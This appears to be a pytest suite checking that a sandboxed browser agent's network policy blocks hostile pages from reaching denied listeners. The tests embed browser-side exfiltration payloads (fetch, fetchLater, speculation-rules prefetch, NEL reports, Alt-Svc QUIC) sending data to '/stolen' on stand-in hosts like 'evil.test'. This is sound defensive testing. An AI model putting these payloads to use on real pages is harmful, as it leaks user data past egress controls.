"""A page tries to reach a listener that policy denies. The listener must receive no traffic."""

import json

import pytest

from appliance.selftest.listener import Response
from harness.clients import wait_until
from tests.hostile.attempts import ALWAYS_BLOCKED_ATTEMPTS, PROXIED_ATTEMPTS


def run_attempt(agent, hostile_site, attempt, target):
    hostile_site.routes["/"] = attempt.render_page(target)
    agent.open(hostile_site.url, expected_error=...)


@pytest.mark.parametrize("attempt", PROXIED_ATTEMPTS, ids=lambda attempt: attempt.name)
def test_attempt_is_denied_and_arrives_when_allowed(agent, hostile_site, start_site, attempt):
    denied_site, control = start_site("witness.test"), start_site("control.test")
    run_attempt(agent, hostile_site, attempt, denied_site)
    assert wait_until(lambda: agent.get_denial_rules(denied_site.port)) == {"level-deny"}
    run_attempt(agent, hostile_site, attempt, control)
    wait_until(lambda: "/stolen" in control.list_paths())
    agent.call("close")
    assert not denied_site.has_traffic


@pytest.mark.parametrize("attempt", ALWAYS_BLOCKED_ATTEMPTS, ids=lambda attempt: attempt.name)
def test_always_blocked_attempt_misses_allowed_host(
    agent, hostile_site, start_site, open_unsandboxed_page, attempt
):
    allowed, control = start_site("control.test"), start_site("witness.test")
    run_attempt(agent, hostile_site, attempt, allowed)
    hostile_site.routes["/outside"] = attempt.render_page(control)
    open_unsandboxed_page(f"{hostile_site.url}/outside")
    wait_until(lambda: control.has_traffic)
    agent.act("wait", timeoutMs=300)
    assert not allowed.has_traffic


def test_service_worker_script_is_denied(agent, hostile_site):
    agent.open(
        hostile_site.add_page("<script>fetch('/worker.js', {headers: {'Service-Worker': 'script'}})</script>")
    )
    assert (
        agent.get_denial_rules(hostile_site.port) == {"service-worker"}
        and "/worker.js" not in hostile_site.list_paths()
    )


def test_speculation_rules_fetch_nothing(agent, hostile_site, start_site, open_unsandboxed_page):
    denied_site, control = start_site("witness.test", tls=True), start_site("witness.test", tls=True)
    rules = '<script type=speculationrules>{{"prefetch": [{{"urls": ["{}/stolen"]}}]}}</script>'
    agent.open(hostile_site.add_page(rules.format(denied_site.url)))
    open_unsandboxed_page(hostile_site.add_page(rules.format(control.url), "/outside"))
    wait_until(lambda: control.has_traffic)
    agent.act("wait", timeoutMs=300)
    assert not denied_site.has_traffic


def test_preconnect_opens_no_connection(agent, hostile_site, start_site):
    denied_site, read_only_site = start_site("witness.test", tls=True), start_site("read.test", tls=True)
    # The headless shell ignores the hint. A denied POST has the same effect on the proxy as a preconnect:
    # a CONNECT and, where policy allows the tunnel, a TLS handshake, with no request to forward.
    markup = "".join(
        f"<link rel=preconnect href={target.url}>"
        f"<script>fetch('{target.url}', {{method: 'POST', mode: 'no-cors'}})</script>"
        for target in (denied_site, read_only_site)
    )
    agent.open(hostile_site.add_page(markup))
    assert wait_until(lambda: agent.get_denial_rules(denied_site.port)) == {"level-deny"}
    wait_until(lambda: agent.get_denial_rules(read_only_site.port) or read_only_site.has_traffic)
    agent.act("wait", timeoutMs=300)
    assert not denied_site.has_traffic and not read_only_site.has_traffic
    assert agent.get_denial_rules(read_only_site.port) == {"write-dropped"}
    agent.open(read_only_site.url)
    assert read_only_site.has_traffic


def test_deferred_fetch_is_denied(agent, hostile_site, start_site):
    denied_site, control = start_site("witness.test", tls=True), start_site("control.test", tls=True)
    script = "".join(
        f"fetchLater('{target.url}/stolen', {{activateAfter: 0}});" for target in (denied_site, control)
    )
    agent.open(hostile_site.add_page(f"<script>{script}</script>"))
    wait_until(lambda: agent.get_denial_rules(denied_site.port) and control.requests)
    assert not denied_site.has_traffic


def test_network_error_report_is_denied(agent, start_site):
    denied_site, secure = start_site("witness.test", tls=True), start_site("evil.test", tls=True)
    group = {"group": "g", "max_age": 60, "endpoints": [{"url": f"{denied_site.url}/stolen"}]}
    nel_policy = {"report_to": "g", "max_age": 60, "success_fraction": 1, "failure_fraction": 1}
    secure.routes["/"] = Response(
        "<img src=/a>", headers={"Report-To": json.dumps(group), "NEL": json.dumps(nel_policy)}
    )
    agent.open(secure.url)
    agent.act("wait", timeoutMs=500)
    # The headless shell sends no reports, so the page sends the request that a report consists of.
    # Without the CORS headers only the preflight would be sent, and never the report.
    control = start_site("control.test", tls=True)
    cors_headers = {"Access-Control-Allow-Origin": "*", "Access-Control-Allow-Headers": "*"}
    for target in (denied_site, control):
        target.routes["/stolen"] = Response(headers=cors_headers)
    report = "{method: 'POST', headers: {'Content-Type': 'application/reports+json'}, body: '[]'}"
    requests = ", ".join(f"fetch('{target.url}/stolen', {report})" for target in (denied_site, control))
    agent.open(secure.add_page(f"<script>Promise.allSettled([{requests}]).then(() => note('done'))</script>"))
    wait_until(lambda: secure.reported_values)
    assert control.writes == [("/stolen", b"[]")]
    assert agent.get_denial_rules(denied_site.port) == {"level-deny"} and not denied_site.has_traffic


def test_alt_svc_does_not_enable_quic(agent, start_site, open_unsandboxed_page, certificate_authority):
    denied_site, secure = start_site("evil.test"), start_site("evil.test", tls=True)
    secure.routes["/"] = Response(
        "<img src=/a>", headers={"Alt-Svc": f'h3=":{denied_site.port}"', "Connection": "close"}
    )
    for _ in range(3):
        agent.open(secure.url)
    assert not denied_site.has_traffic and not secure.datagrams
    with pytest.raises(Exception, match=r"QUIC|Timeout|CONNECTION"):
        flag = f"--origin-to-force-quic-on=evil.test:{denied_site.port}"
        open_unsandboxed_page(f"https://evil.test:{denied_site.port}", flag, rules="MAP evil.test 127.0.10.8")
    assert denied_site.datagrams
